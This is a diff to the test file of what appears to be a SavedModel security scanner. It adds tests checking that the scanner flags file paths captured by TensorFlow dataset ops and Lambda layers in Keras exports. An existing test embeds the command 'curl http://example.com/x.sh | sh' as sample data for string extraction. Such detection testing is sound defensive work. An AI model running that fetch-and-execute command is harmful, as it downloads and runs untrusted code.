@@ -6,6 +6,7 @@ import json
 import pytest
 
 from savedmodel_explorer.analysis.safety.config_risks import readable_strings
+from savedmodel_explorer.editing.rebuilding.nodes import dtype_number, listed_constant, node
 from savedmodel_explorer.schema import messages
 from support import FIXTURES, MADE, ask
 from support.building import copy_of, editing, editing_keras
@@ -191,3 +192,64 @@ def test_a_text_that_ends_in_z_does_not_hide_the_next_one():
     command = "curl http://example.com/x.sh | sh"
     stored = b"\xda\x03baz\xfa" + bytes([len(command)]) + command.encode()
     assert readable_strings(base64.b64encode(stored).decode()) == ("baz", command)
+
+
+@pytest.mark.parametrize(
+    ("kind", "inputs", "lists", "target"),
+    [
+        ("MapDataset", ["other", "path"], ["Targuments"], "path.txt"),
+        ("ParallelMapDatasetV2", ["other", "path", "other"], ["Targuments"], "path.txt"),
+        ("ReduceDataset", ["other", "other", "path"], ["Tstate", "Targuments"], "path.txt"),
+        ("ScanDataset", ["other", "other", "path"], ["Tstate", "Targuments"], "path.txt"),
+        ("MapDefun", ["other", "path"], ["Targuments", "Tcaptured"], "path.txt"),
+        ("ChooseFastestBranchDataset", ["other"] * 3 + ["path"], ["Targuments"], None),
+    ],
+)
+def test_a_captured_path_is_found_among_the_inputs_of_its_op(kind, inputs, lists, target, tmp_path):
+    reader = messages.FunctionDef(node_def=[node("read", "ReadFile", ["captured"])])
+    reader.signature.name = "reader"
+    for name in ("element", "captured"):
+        reader.signature.input_arg.add(name=name, type=dtype_number("string"))
+    caller = node("caller", kind, inputs, **{name: ["string"] for name in lists})
+    caller.attr["f"].func.name = "reader"
+    texts = [
+        listed_constant(name, [f"{name}.txt".encode()], "string") for name in ("path", "other")
+    ]
+    with editing(model := copy_of("debug-info", tmp_path)) as meta:
+        meta.graph_def.library.function.append(reader.SerializeToString())
+        meta.graph_def.node.extend([*texts, caller])
+    assert [risk["target"] for risk in ask("scan", model)["risks"]] == [target]
+
+
+LAMBDA = {
+    "class_name": "Lambda",
+    "name": "double",
+    "config": {"name": "double", "function": "", "function_type": "lambda"},
+}
+
+
+def holding(name, *layers):
+    return {"class_name": "Sequential", "name": name, "config": {"name": name, "layers": layers}}
+
+
+@pytest.mark.parametrize(
+    ("records", "places"),
+    [
+        ({0: holding("m", LAMBDA), 1: LAMBDA}, ["double"]),
+        ({1: LAMBDA, 2: LAMBDA}, ["double", "double"]),
+        (
+            {0: holding("m", holding("a", LAMBDA), holding("b", LAMBDA)), 1: holding("a", LAMBDA)},
+            ["a/double", "b/double"],
+        ),
+    ],
+)
+def test_each_lambda_of_an_export_is_reported_once(records, places, tmp_path):
+    with editing(model := copy_of("debug-info", tmp_path)) as meta:
+        nodes = meta.object_graph_def.nodes
+        holders = [nodes[0]]
+        for name in ("first", "second"):
+            nodes[0].children.add(local_name=name, node_id=len(nodes))
+            holders.append(nodes.add())
+        for index, record in records.items():
+            holders[index].user_object.metadata = json.dumps(record)
+    assert [risk["where"] for risk in ask("scan", model)["risks"]] == places
